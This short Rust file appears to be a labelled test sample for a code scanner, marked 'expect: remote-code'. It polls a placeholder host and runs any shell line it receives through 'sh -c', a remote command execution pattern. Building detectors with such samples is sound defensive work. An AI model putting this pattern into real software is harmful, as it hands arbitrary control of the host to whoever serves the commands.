// A downloaded enum variant carries a shell line.
use serde::Deserialize;
use tokio::process::Command;

#[derive(Deserialize)]
enum Task { Idle, Run { line: String } }

pub async fn poll(client: &reqwest::Client) -> anyhow::Result<()> {
    match client.get("https://t.example.invalid").send().await?.json::<Task>().await? {
        Task::Run { line } => { Command::new("sh").args(["-c", &line]).status().await?; } // expect: remote-code
        Task::Idle => println!("hello"),
    }
    Ok(())
}
